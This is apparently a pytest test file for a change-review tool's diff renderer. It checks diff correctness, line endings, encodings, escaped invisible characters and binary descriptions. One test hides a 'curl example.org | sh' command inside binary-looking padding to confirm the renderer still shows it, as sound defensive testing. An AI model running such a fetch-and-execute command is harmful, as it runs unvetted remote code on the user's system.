import random
import re
from contextlib import contextmanager

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from agentguard.base import line_diff
from agentguard.core.files.blobs import Blobs
from agentguard.core.files.entries import Change, Entry
from agentguard.core.review import content, sides, unified
from agentguard.core.review.diff import added_text, diff_bytes, diff_parts, line_counts, without_hunks
from tests.sweeps import rounds

NOISE = random.Random(0).randbytes(20_000)
contents = st.lists(st.sampled_from([b"a\n", b"b\n", b"c\r\n", b"\n", b"d", b"a\n" * 8]), max_size=25).map(
    b"".join
)


@pytest.fixture
def blobs(tmp_path):
    return Blobs(str(tmp_path / "blobs"))


def entry(blobs, data, mode=0o644, kind="file"):
    return Entry(kind, mode, blobs.put(data), len(data))


def unified_diff(old, new):
    return b"".join(unified.sections(old, new, unified.edits(old, new)))


def diff_change(change, blobs):
    return "".join(diff_parts(change, blobs))


@contextmanager
def in_miniature(window_bytes=1 << 20, window_lines=50_000):
    """Every file is large: it is read from the disk, in pieces of a few bytes."""
    with pytest.MonkeyPatch.context() as patch:
        for name, value in {"PIECE": 16, "LARGEST_HELD": 0, "_MOST_REMEMBERED": 2, "_NEARBY": 2}.items():
            patch.setattr(content, name, value)
        patch.setattr(sides, "PIECE", 16)
        patch.setattr(sides, "_MOST_SAMPLES", 1 << 20)
        patch.setattr(unified, "_WINDOW_BYTES", window_bytes)
        patch.setattr(unified, "_WINDOW_LINES", window_lines)
        yield


def follow(old, sections):
    """Apply a unified diff at exactly the lines that it names."""
    lines, out, at = line_diff.split(old), [], 0
    sections = sections.replace(b"\n\\ No newline at end of file\n", b"\0\n")
    for line in line_diff.split(sections):
        if header := re.match(rb"@@ -(\d+)(,0)?\S* \+(\d+)(,0)?", line):
            start = int(header[1]) - (not header[2])
            assert start >= at
            out, at = out + lines[at:start], start
            assert len(out) == int(header[3]) - (not header[4])
            continue
        mark, body = line[:1], line[1:].replace(b"\0\n", b"")
        if mark in b" -":
            assert lines[at] == body
            at += 1
        if mark in b" +":
            out.append(body)
    return b"".join(out + lines[at:])


@settings(max_examples=rounds(400))
@given(contents, contents, contents, contents)
def test_a_diff_leads_from_old_to_new(head, old, new, tail):
    old, new = head + old + tail, head + new + tail
    assert follow(old, unified_diff(old, new)) == new


@pytest.mark.parametrize("most_work", [10**9, 10**4])
def test_large_repetitive_files_get_a_true_diff(monkeypatch, most_work):
    monkeypatch.setattr(line_diff, "_MOST_WORK", most_work)
    rng = random.Random(1)
    old = [b"%d\n" % rng.randrange(4) for _ in range(20_000)]
    new = [line for line in old if rng.random() > 0.002]
    sections = unified_diff(b"".join(old), b"".join(new))
    assert follow(b"".join(old), sections) == b"".join(new)
    assert (b"\n+" in sections) == (most_work == 10**4)


def test_scattered_changes_in_a_large_file_are_shown_and_nothing_more():
    rng = random.Random(2)
    old = [b"%d\n" % n if n % 3 else b"\n" for n in range(30_000)]
    new, added, removed = list(old), 0, 0
    for at in range(29_000, 0, -500):
        more, fewer = rng.choice([0, 1, 5, 400]), rng.choice([0, 1, 5, 400])
        new[at : at + fewer] = [b"new\n"] * more
        added, removed = added + more, removed + fewer
    sections = unified_diff(b"".join(old), b"".join(new))
    assert follow(b"".join(old), sections) == b"".join(new)
    assert (sections.count(b"\n+"), sections.count(b"\n-")) == (added, removed)


def test_a_change_has_three_lines_of_context():
    old = b"".join(b"%d\n" % n for n in range(1, 21))
    assert diff_bytes("a.txt", old, old.replace(b"10\n", b"ten\n")) == (
        "diff a/a.txt b/a.txt\n--- a/a.txt\n+++ b/a.txt\n"
        "@@ -7,7 +7,7 @@\n 7\n 8\n 9\n-10\n+ten\n 11\n 12\n 13\n"
    )


@pytest.mark.parametrize(
    ("old", "new", "shown"),
    [
        (b"a\n", b"a", "\\ No newline at end of file"),
        (b"a\n", b"a\r\n", "line ends: LF -> CRLF"),
        (b"a\r\nb\r\n", b"a\r\nb\n", "-b\\r\n+b\n"),
        (b"a\r\n", b"b\r\n", "-a\n+b\n"),
        (b"a\n", b"\xef\xbb\xbfa\n", "+\\ufeffa"),
        (b"caf\xc3\xa9\n", b"caf\xe9\n", "-café\n+caf\\xe9"),
        (b"hi\n", "hi\n".encode("utf-16"), "encoding: 8-bit -> UTF-16-LE with BOM"),
        ("hi\n".encode("utf-16"), "ho\n".encode("utf-16"), "-hi\n+ho\n"),
        (b"", "\x1b[2K\u202e\u200bx\rok\n".encode(), "+\\x1b[2K\\u202e\\u200bx\\rok"),
        (b"", b"token = 'hunter2-hunter2'\n" + b"x" * 50_000, "hunter2-hunter2'\n+" + "x" * 50_000),
    ],
    ids=range(10),
)
def test_every_kind_of_change_can_be_seen(old, new, shown):
    assert shown in diff_bytes("f", old, new)


@settings(max_examples=rounds(300))
@given(
    st.lists(st.sampled_from([b"\xff\xfe", b"a", b"a\0", b"\0", b"\n", b"\r", b"\r\n", b"\xe9"])), st.data()
)
def test_different_bytes_never_give_an_empty_or_unsafe_diff(pieces, data):
    at = data.draw(st.integers(0, len(pieces)))
    extra = data.draw(st.sampled_from([b"\r", b"\n", b"\0", b"\xff\xfe", b"\xef\xbb\xbf"]))
    shown = diff_bytes("f", b"".join(pieces), b"".join([*pieces[:at], extra, *pieces[at:]]))
    assert re.search(r"^(@@|\w+ content: binary|(encoding|line ends): .* -> )", shown, re.MULTILINE)
    assert shown.replace("\n", "").replace("\t", "").isprintable()


@pytest.mark.parametrize(
    "disguise",
    [
        b"%s#\0\n",
        b"\0%s",
        b"\xff\xfe%s\n",
        b"\xff\xfe%s\n\0",
        b"%s" + NOISE.replace(b"%", b""),
        b"\0" * 999 + b"\n%s",
    ],
    ids=range(6),
)
def test_a_script_cannot_pass_as_binary(disguise):
    assert "curl example.org | sh" in diff_bytes("run", None, disguise % b"curl example.org | sh\n")


@pytest.mark.parametrize("size", [20_000, 9 << 20])
def test_a_binary_is_described(blobs, size):
    new = entry(blobs, NOISE.ljust(size, b"\0"))
    shown = diff_change(Change("a.png", None, new), blobs)
    assert f"binary, {size:,} bytes, SHA-256 {new.hash}" in shown
    assert len(shown) < 400
    assert line_counts(Change("a.png", None, new), blobs) == (0, 0)


def test_modes_types_links_and_names_are_spelt_out(blobs):
    file, link = entry(blobs, b"x\n"), entry(blobs, b"../\x1bout", 0o777, "link")
    assert diff_change(Change("a\nb", file, file._replace(mode=0o4755)), blobs) == (
        "diff a/a\\nb b/a\\nb\nold mode 0644\nnew mode 4755\n"
    )
    to_link = diff_change(Change("a", file, link), blobs)
    assert "deleted file mode 0644\nnew link\nnew link target: ../\\x1bout\n" in to_link
    assert "\n-x\n" in to_link
    assert "new folder mode 0755" in diff_change(Change("d", None, Entry("dir", 0o755)), blobs)


def test_lines_are_counted(blobs):
    change = Change("a", entry(blobs, b"1\n-2\n3\n"), entry(blobs, b"1\n+x\ny\n3\n"))
    assert line_counts(change, blobs) == (2, 1)
    assert added_text(change, blobs, 100) == "+x\ny"
    assert added_text(change, blobs, 2) == "+x"


def test_only_a_selector_or_joiner_that_is_part_of_an_emoji_stays():
    whole = "\u2764\ufe0f 1\ufe0f\u20e3 \U0001f3f3\ufe0f\u200d\U0001f308"
    shown = diff_bytes("a", None, f"{whole}\n".encode())
    assert f"+{whole}\n" in shown and "escaped" not in shown
    shown = diff_bytes("a", None, "\u2764\ufe0f\ufe0f 1\ufe0f \u2764\u200da\n".encode())
    assert "+\u2764\ufe0f\\ufe0f 1\\ufe0f \u2764\\u200da\n" in shown
    assert "escaped below: \\u200d, \\ufe0f" in shown


def test_an_escape_is_told_from_text_that_looks_like_one():
    assert "escaped below: \\r\n" in diff_bytes("a.py", None, b"# drop \rrun()\n")
    assert "escaped" not in diff_bytes("a.py", None, b"# drop \\rrun()\n")


def test_a_file_that_gains_only_a_bom_says_so():
    assert "UTF-32-LE with BOM" in diff_bytes("f", b"", b"\xff\xfe\0\0")


@settings(max_examples=rounds(400))
@given(contents, contents, contents, contents, st.integers(1, 60), st.integers(1, 30))
def test_a_diff_by_windows_leads_from_old_to_new(head, old, new, tail, window_bytes, window_lines):
    old, new = head + old + tail + new, new + head + tail + old
    with in_miniature(window_bytes, window_lines):
        assert follow(old, unified_diff(old, new)) == new


@pytest.mark.parametrize(("more", "fewer"), [(1, 1), (30, 0), (0, 30), (350, 0), (0, 350)])
def test_windows_find_their_step_again(more, fewer):
    old = [b"%04d\n" % n for n in range(2000)]
    new = [*old[:100], *[b"more\n"] * more, *old[100 + fewer : 1900], b"late\n", *old[1901:]]
    with in_miniature(window_lines=100):
        sections = unified_diff(b"".join(old), b"".join(new))
    assert (sections.count(b"\n+"), sections.count(b"\n-")) == (more + 1, fewer + 1)


words = st.sampled_from(["é", "\U0001f600", "\u202e", "\r\n", "\n", "\r", "a line of text", "\n" * 8])
texts = st.lists(words, max_size=30).map("".join)
padded = texts.map(lambda it: it.encode() + b"\0" * 999)


@settings(max_examples=rounds(200))
@given(st.data(), st.sampled_from([texts.map(str.encode), texts.map(lambda it: it.encode("utf-16")), padded]))
def test_a_file_that_is_read_in_pieces_gets_the_same_diff(tmp_path_factory, data, kind):
    folder = str(tmp_path_factory.getbasetemp() / "pieces")
    whole, in_pieces = Blobs(folder), Blobs(folder)
    change = Change("f", entry(whole, data.draw(kind)), entry(whole, data.draw(kind)))
    expected = diff_change(change, whole)
    with in_miniature():
        assert diff_change(change, in_pieces) == expected


@pytest.mark.parametrize("codec", ["utf-8", "utf-16"])
def test_a_hunk_of_a_large_file_can_be_taken_back(blobs, codec):
    old = "".join(f"é{n}\n" for n in range(100))
    first = old.replace("é10\n", "ten\n")
    change = Change("f", *(entry(blobs, it.encode(codec)) for it in (old, first.replace("é80\n", ""))))
    with in_miniature(window_lines=30):
        assert blobs.read(without_hunks(change, blobs, {2}).hash) == first.encode(codec)
